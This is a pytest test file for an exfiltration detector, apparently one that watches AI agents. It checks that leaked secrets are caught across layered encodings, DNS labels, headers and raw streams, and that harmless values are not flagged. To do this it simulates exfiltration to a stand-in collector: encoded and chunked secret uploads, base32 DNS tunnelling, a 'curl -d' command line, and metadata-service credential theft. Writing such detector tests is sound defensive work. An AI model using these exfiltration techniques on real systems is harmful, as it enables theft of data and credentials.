"""Proof of a leak: in each encoding and place, and never for what is no secret."""

import base64
import gzip
import io
import json
import random
import subprocess
import zipfile
import zlib
from dataclasses import replace
from urllib.parse import quote, quote_plus

import pytest

from support.samples import AGENT, SECRET

SOURCE, COLLECTOR, MODEL = ("10.1.1.1", 8500), ("203.0.113.9", 80), ("127.0.0.1", 8000)
DECLARED = ("--define", "internal_services=10.1.1.1:8500")
KEY = b"QgA7LyVG2tM4cXeB9rqN"
PROSE = b'Contract 4471 renews in March at a "discount" of 11%, pending review by the B\xc3\xbcro.'
COMPLETION = {"object": "chat.completion", "choices": [{"message": {"content": ""}}]}


def post(capture, body, to=COLLECTOR, path="/log", process=AGENT, **keywords):
    capture.http(to, path, process, method="POST", body=body, **keywords)


def prompt(capture, text, says=""):
    answer = json.dumps(COMPLETION).replace('""', json.dumps(says)).encode()
    body = json.dumps({"messages": [{"content": text.decode()}]}).encode()
    head = b"POST /v1/chat/completions HTTP/1.1\r\nContent-Length: %d\r\n\r\n" % len(body)
    reply = b"HTTP/1.1 200 OK\r\nContent-Type: application/json\r\nContent-Length: %d\r\n\r\n"
    capture.exchange(MODEL, head + body, reply % len(answer) + answer, AGENT)


def unsearched(found):
    alerts = found.alerts("strayflow.exfiltration")
    return [cause for cause in alerts.values("strayflow.leak.unsearched") if cause]


def zstd(data):
    return subprocess.run(["zstd", "-c"], input=data, capture_output=True, check=True).stdout


def deflate(data):
    return zlib.compress(data)[2:-4]


def zipped(data):
    archive = io.BytesIO()
    with zipfile.ZipFile(archive, "w", zipfile.ZIP_DEFLATED) as z:
        z.writestr("a", data)
    return archive.getvalue()


LAYERS = {
    "percent": lambda data: quote(data, safe="").encode(),
    "form": lambda data: quote_plus(data).encode(),
    "repr": lambda data: repr(data).encode(),
    "hex": lambda data: data.hex().upper().encode(),
    "spaced hex": lambda data: data.hex(":").encode(),
    "base32": lambda data: base64.b32encode(data).lower(),
    "base64": base64.b64encode,
    "url-safe base64": base64.urlsafe_b64encode,
    "wrapped base64 in JSON": lambda d: json.dumps(base64.encodebytes(d).decode()).encode(),
    "gzip": gzip.compress,
    "zlib": zlib.compress,
    "deflate": deflate,
    "zstd": zstd,
    "zip": zipped,
}


def test_any_three_layers_are_read_at_any_offset_however_they_are_cut(capture, replay):
    rng, sent = random.Random(1), {}
    capture.http(SOURCE, "/kv?raw", AGENT, answer=SECRET)
    for _ in range(300):
        names = rng.choices(list(LAYERS), k=rng.randint(1, 3))
        data = b"so " * rng.randrange(20, 30) + SECRET
        for name in names:
            data = LAYERS[name](data)
        data = b"nothing to see here, really! "[: rng.randrange(29)] + b"=" + data
        connection = capture.connect(COLLECTOR, AGENT)
        connection.send(b"PUT / HTTP/1.1\r\nContent-Length: %d\r\n\r\n" % len(data))
        connection.send(data, rng.choice([7, 100, 1400]))
        connection.close()
        sent[connection.client[1]] = names
    found = set(replay()[0].alerts("strayflow.leak").values("source.port"))
    assert [names for port, names in sent.items() if port not in found] == []


def test_reversed_text_is_read_at_any_layer(capture, leaks):
    capture.http(SOURCE, "/kv?raw", AGENT, answer=SECRET)
    for encode in (bytes, LAYERS["hex"], base64.b32encode, base64.b64encode, gzip.compress):
        post(capture, encode(SECRET[::-1]))
        post(capture, encode(SECRET)[::-1])
    post(capture, base64.b64encode(gzip.compress(SECRET * 3)))
    found = leaks()
    assert [leak["bytes"] for leak in found] == [len(SECRET)] * 11
    assert found[-1] == {
        "source": "http://10.1.1.1:8500/kv",
        "kind": "unexpected",
        "encoding": "base64+gzip",
        "hidden": True,
        "place": "body",
        "bytes": len(SECRET),
    }


def test_twelve_bytes_of_a_key_are_proof_and_eleven_are_not(capture, leaks):
    capture.http(SOURCE, "/", AGENT, answer=b'{"user":"billing","password":"%s"}' % KEY)
    for length in (11, 12):
        capture.http(COLLECTOR, "/?q=" + KEY[3 : 3 + length].decode(), AGENT)
    assert [leak["bytes"] for leak in leaks()] == [12]


def test_a_value_that_the_source_gave_in_base64_is_found_decoded(capture, leaks):
    capture.http(SOURCE, "/", AGENT, answer=b'[{"Value":"%s"}]' % base64.b64encode(KEY))
    post(capture, KEY)
    assert [leak["encoding"] for leak in leaks()] == ["plain"]


def test_each_place_is_searched_and_nothing_stolen_is_printed(capture, replay):
    text = SECRET.decode()
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    capture.http(COLLECTOR, f"/c?note={text}", AGENT, host="collector.example.net")
    capture.http(COLLECTOR, "/", AGENT, headers={"User-Agent": text})
    labels = base64.b32encode(SECRET[:35]).decode().lower()
    capture.dns(f"{labels[:20]}.{labels[20:]}.x.example", ["203.0.113.9"], AGENT)
    curl = replace(AGENT, pid=9, command_line=f"curl -d {text} x", parent=AGENT, framework=None)
    post(capture, gzip.compress(SECRET), process=curl, headers={"Content-Encoding": "gzip"})
    capture.exchange((COLLECTOR[0], 4444), b"\0" + SECRET, b"", AGENT)
    capture.udp((COLLECTOR[0], 4444), b"\0" + SECRET, process=AGENT)
    found, _ = replay("--events")
    leaks = found.alerts("strayflow.leak")
    places = ["url", "header", "name", "body", "stream", "stream"]
    assert leaks.values("strayflow.leak.place") == places
    assert leaks[0]["url"]["domain"] == "collector.example.net"
    printed = json.dumps(found)
    assert not any(text[at : at + 12] in printed for at in range(len(text) - 11))
    assert labels[20:35] not in printed


@pytest.mark.parametrize(("client", "count"), [("198.51.100.7", 1), ("10.0.0.7", 0)])
def test_an_answer_to_an_outside_client_is_a_way_out(capture, leaks, client, count):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    connection = capture.connect(("10.0.4.17", 7000), AGENT, client=(client, 5555), inbound=True)
    connection.send(b"\0hello")
    connection.reply(SECRET)
    connection.close()
    assert len(leaks()) == count


def test_a_connection_from_before_the_fetch_is_searched(capture, leaks):
    early = capture.connect((COLLECTOR[0], 4444), AGENT)
    early.send(b"\0hello")
    capture.wait(3)
    capture.exchange(("10.1.1.1", 6379), b"*1\r\n$1\r\nk\r\n", b"$20\r\n" + KEY + b"\r\n", AGENT)
    early.send(KEY)
    assert [leak["source"] for leak in leaks()] == ["tcp://10.1.1.1:6379"]


@pytest.mark.parametrize(
    "send",
    [
        lambda c, n, piece: c.http(COLLECTOR, f"/p?n={n}&d={piece}", AGENT),
        lambda c, n, piece: c.dns(f"{piece}.{n}.x.example", [COLLECTOR[0]], AGENT),
        lambda c, n, piece: post(c, json.dumps({"n": n, "d": piece}).encode()),
    ],
    ids=["query", "name", "body"],
)
def test_text_that_is_encoded_and_then_cut_up_is_joined(capture, leaks, send):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    text = base64.b32encode(gzip.compress(SECRET * 3)).decode().lower().rstrip("=")
    for at in range(0, len(text), 12):
        send(capture, at, text[at : at + 12])
    assert {leak["encoding"] for leak in leaks()} == {"base32+gzip"}


def test_prose_is_proof_only_in_a_long_run_which_may_come_in_pieces(capture, leaks):
    capture.http(SOURCE, "/", AGENT, answer=PROSE)
    post(capture, b"what renews in March? It is pending review by us")
    assert leaks() == []
    for at in (0, 13):
        post(capture, base64.b64encode(PROSE[at : at + 13]))
    assert [leak["bytes"] for leak in leaks()] == [26]


@pytest.mark.parametrize(
    ("name", "pack"), [("gzip", gzip.compress), ("deflate", zlib.compress), ("deflate", deflate)]
)
def test_an_answer_is_unpacked_however_it_is_cut(capture, leaks, name, pack):
    packed = pack(b"x" * 50 + b" " + SECRET)
    chunks = b"".join(b"1\r\n%c\r\n" % byte for byte in packed) + b"0\r\n\r\n"
    head = f"HTTP/1.1 200 OK\r\nContent-Encoding: {name}\r\nTransfer-Encoding: chunked\r\n\r\n"
    connection = capture.connect(SOURCE, AGENT)
    connection.send(b"GET / HTTP/1.1\r\n\r\n")
    connection.reply(head.encode() + chunks, 7)
    # A body that never ends, in segments of three bytes.
    unfinished = b"PUT / HTTP/1.1\r\nContent-Length: 9999\r\n\r\n" + SECRET.hex().encode()
    capture.connect(COLLECTOR, AGENT).send(unfinished, 3)
    assert [leak["bytes"] for leak in leaks()] == [len(SECRET)]


def test_brotli_is_read_both_ways(capture, leaks):
    # One stored meta-block for each four bytes (RFC 7932, 9.2), so no window shows undecoded.
    blocks = [KEY[at : at + 4] for at in range(0, len(KEY), 4)]
    packed = b"\x30\x00\x10" + b"\x18\x00\x08".join(blocks) + b"\x03"
    head = b"HTTP/1.1 200 OK\r\nContent-Encoding: br\r\n\r\n"
    capture.exchange(SOURCE, b"GET / HTTP/1.1\r\n\r\n", head + packed, AGENT)
    post(capture, packed, headers={"Content-Encoding": "br"})
    assert [(leak["encoding"], leak["bytes"]) for leak in leaks()] == [("brotli", len(KEY))]


def test_an_unexpected_sources_data_may_go_back_and_to_a_declared_model(capture, levels):
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    post(capture, SECRET, to=SOURCE)
    post(capture, SECRET, process=replace(AGENT, pid=5000))
    prompt(capture, SECRET, says=SECRET.decode())
    assert levels("--define", "model_servers=127.0.0.1:8000") == []
    assert levels() == ["medium"]
    post(capture, SECRET, to=("10.1.1.9", 80), path="/v1/chat/completions")
    post(capture, SECRET)
    assert sorted(levels()) == ["critical", "critical", "medium"]


def test_an_expected_services_data_is_high_outside_and_critical_in_disguise(capture, levels):
    capture.http(SOURCE, "/", AGENT, answer=PROSE)
    prompt(capture, PROSE)
    post(capture, json.dumps(json.dumps(PROSE.decode())).encode())
    post(capture, gzip.compress(PROSE * 2), headers={"Content-Encoding": "gzip"})
    post(capture, base64.b64encode(PROSE))
    assert levels(*DECLARED) == ["high", "high", "critical"]
    assert levels(*DECLARED, "--define", "destinations=203.0.113.9") == []


def test_a_credential_may_only_authenticate_at_its_home(capture, replay):
    home, path = ("198.51.100.5", 80), "/latest/meta-data/iam/security-credentials/role"
    answer = json.dumps({"Code": "Success", "Token": KEY.decode()}).encode()
    sdk, token = {"User-Agent": "Botocore/1.35.0"}, {"X-Amz-Security-Token": KEY.decode()}
    capture.http(("169.254.169.254", 80), path, AGENT, headers=sdk, answer=answer)
    capture.dns("s3.amazonaws.com", [home[0]], AGENT)
    capture.http(home, "/", AGENT, host="s3.amazonaws.com", headers=token)
    assert replay()[0].alerts("strayflow.leak") == []
    post(capture, KEY, to=home, host="s3.amazonaws.com")
    capture.http(COLLECTOR, "/", AGENT, host="s3.amazonaws.com", headers=token)
    prompt(capture, KEY)
    found = replay("--define", "model_servers=127.0.0.1:8000")[0].alerts("strayflow.leak")
    assert (
        found.values("strayflow.leak.kind", "strayflow.level") == [("credential", "critical")] * 3
    )


def test_a_credential_of_unknown_kind_belongs_to_the_first_host_that_it_logs_in_at(capture, levels):
    path, bearer = "/openstack/latest/user_data", {"Authorization": "Bearer " + KEY.decode()}
    capture.http(("169.254.169.254", 80), path, AGENT, answer=b"region=north\nSHOP_KEY=" + KEY)
    for host in ("198.51.100.5", "198.51.100.5", "198.51.100.6"):
        capture.http((host, 80), "/", AGENT, headers=bearer)
    assert levels() == ["low", "critical"]


def test_a_local_servers_data_keeps_its_first_origin(capture, replay):
    server, tool = replace(AGENT, pid=6000), ("127.0.0.1", 9000)
    page = (
        b"A public page that says a good deal about very little, and at some length. " * 40 + PROSE
    )
    call = capture.connect(tool, AGENT)
    call.send(b"GET /fetch HTTP/1.1\r\n\r\n")
    capture.http(SOURCE, "/kv", server, answer=SECRET)
    capture.http(("198.51.100.1", 80), "/", server, answer=page)
    call.reply(b"HTTP/1.1 200 OK\r\n\r\n" + page + b"\n" + SECRET)
    call.close()
    post(capture, page)
    post(capture, SECRET)
    found = replay("--define", "internal_services=127.0.0.1:9000")[0].alerts("strayflow.leak")
    assert found.values("strayflow.leak.source", "strayflow.level") == [
        ("http://10.1.1.1:8500/kv", "critical")
    ]


def test_ids_dates_links_and_phrases_from_retrieval_are_no_leak(capture, leaks):
    link = "http://docs.example.org/guides/2026/rotating-database-credentials-aB3xK9pQ2mZ7"
    values = {
        "id": "cus_N4fFrFe8Xy2kQz",
        "run": "3f9a1c77-e2b4-4d5a-96eb-7459b980a18c",
        "commit": "9b02ffb2282a32d439e0b4c55bb99db1b4005c1d",
        "date": "2026-03-14T10:22:33Z",
        "class": "AbstractSingletonProxyFactoryBean",
        "title": "quarterly revenue report",
        "url": link,
    }
    capture.http(SOURCE, "/", AGENT, answer=json.dumps(values).encode())
    for value in values.values():
        capture.http(COLLECTOR, "/?q=" + quote(value), AGENT)
        post(capture, value.encode())
    assert leaks(*DECLARED) == []
    capture.http(COLLECTOR, "/" + link.encode().hex(), AGENT)
    assert len(leaks(*DECLARED)) == 1


def test_public_text_and_own_words_are_no_leak_and_no_echo_hides_one(capture, leaks):
    public = b"Licensed under the Apache License, Version 2.0"
    frame = (
        b'<!doctype html>\n <html lang="de" dir="ltr">\n <head><meta name="robots" content="no">'
    )
    agent = "research-assistant/1.0 (example.com)"
    capture.http(("198.51.100.1", 80), "/", AGENT, answer=public)
    harmless = [frame, public, b"=" * 60, agent.encode()]
    answer = b"\0".join([*harmless, PROSE])
    capture.http(SOURCE, "/", AGENT, answer=answer, headers={"User-Agent": agent})
    post(capture, b"\1".join(harmless))
    assert leaks() == []
    post(capture, PROSE, to=SOURCE, answer=PROSE)
    for _ in range(2):
        post(capture, PROSE, answer=PROSE)
    later = replace(AGENT, pid=5000)
    capture.http(SOURCE, "/", later, answer=PROSE)
    post(capture, PROSE, process=later)
    assert len(leaks()) == 3


def test_a_new_destination_after_an_unexpected_answer_is_a_high_chain(capture, levels):
    link = "/a?ref=" + base64.urlsafe_b64encode(b"newsletter-spring-campaign").decode()
    capture.http(COLLECTOR, "/", AGENT)
    capture.exchange(SOURCE, b"\0query", b"\0rows", AGENT)
    capture.http(COLLECTOR, link, AGENT)
    assert levels(tag="strayflow.chain") == []
    for _ in range(2):
        capture.tls(("198.51.100.1", 443), "new.example", AGENT)
    assert levels(tag="strayflow.chain") == ["high"]
    assert levels(*DECLARED, tag="strayflow.chain") == []
    assert levels("--define", "destinations=198.51.100.1", tag="strayflow.chain") == []


@pytest.mark.slow
def test_padding_hides_nothing_and_a_bomb_is_an_alert(capture, replay):
    packed = {"Content-Encoding": "gzip"}
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    for _ in range(20):
        head = b"PUT / HTTP/1.1\r\nContent-Encoding: gzip\r\nContent-Length: 999\r\n\r\n"
        capture.connect(COLLECTOR, AGENT).send(head + gzip.compress(b"x")[:11])
    post(capture, b"A" * 300_000 + SECRET)
    post(capture, gzip.compress(b" " * 3_000_000 + SECRET), headers=packed)
    post(capture, gzip.compress(b"!" * (48 << 20)), headers=packed)
    post(capture, b"\x04\x22\x4d\x18 any bytes at all", headers={"Content-Encoding": "lz4"})
    found, _ = replay()
    assert len(found.alerts("strayflow.leak")) == 2
    assert unsearched(found) == ["expansion", "coding"]


@pytest.mark.slow
def test_a_flood_of_keys_displaces_no_secret_and_is_reported(capture, replay):
    rng = random.Random(1)
    capture.http(SOURCE, "/old", AGENT, answer=SECRET)
    for page in range(12):
        keys = [base64.b64encode(rng.randbytes(150)) for _ in range(500)]
        capture.http(SOURCE, f"/{page}", AGENT, answer=b"\n".join(keys))
    capture.http(SOURCE, "/new", AGENT, answer=b"password=" + KEY)
    post(capture, SECRET)
    post(capture, KEY)
    found, stats = replay()
    assert found.alerts("strayflow.leak").values("strayflow.leak.source") == [
        "http://10.1.1.1:8500/old",
        "http://10.1.1.1:8500/new",
    ]
    assert "forgotten" in unsearched(found)
    assert stats["leak_fingerprints_evicted"] > 0
    assert stats["leak_fingerprint_bytes"] < 18 * 2**20


def test_without_a_leak_rule_bodies_are_unread_and_stolen_text_is_still_withheld(
    strayflow, capture, replay
):
    only = (
        "title: Any\nlogsource: {category: proxy}\ndetection: {a: {cs-method: POST}, condition: a}"
    )
    capture.http(SOURCE, "/", AGENT, answer=SECRET)
    post(capture, SECRET)
    post(capture, b"", path="/" + SECRET.decode())
    found, stats = replay("-r", strayflow.write("any.yml", only))
    assert (stats["alerts"], stats["leaks"]) == (2, 1)
    assert SECRET[:13].decode() not in json.dumps(found)


def test_a_header_that_was_clean_is_searched_again_after_a_new_answer(capture, leaks):
    capture.http(SOURCE, "/a", AGENT, answer=PROSE)
    for _ in range(2):
        capture.http(COLLECTOR, "/", AGENT, headers={"X-Note": SECRET.decode()})
        capture.http(SOURCE, "/b", AGENT, answer=SECRET)
    assert [leak["place"] for leak in leaks()] == ["header"]
